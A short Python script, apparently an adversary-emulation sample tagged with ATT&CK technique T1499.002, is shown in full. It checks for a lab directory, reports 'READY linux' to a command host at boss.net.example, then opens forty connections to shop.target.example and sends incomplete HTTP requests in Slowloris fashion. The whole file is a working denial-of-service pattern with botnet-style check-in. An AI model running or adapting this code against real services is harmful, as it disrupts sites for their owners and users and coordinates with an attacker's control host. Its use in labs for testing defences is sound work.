#!/usr/bin/env python3
# T1499.002: checks in, then briefly holds half-sent requests on a lab host.
import socket
import sys
import time
from pathlib import Path

if not Path("/usr/lib/startup").is_dir():
    sys.exit(2)
with socket.create_connection(("boss.net.example", 6969), 3) as boss:
    boss.sendall(b"READY linux\n")
held = [socket.create_connection(("shop.target.example", 80), 2) for _ in range(40)]
for s in held:
    s.sendall(b"GET / HTTP/1.1\r\nX-a: 1\r\n")
time.sleep(1)
for s in held:
    s.close()
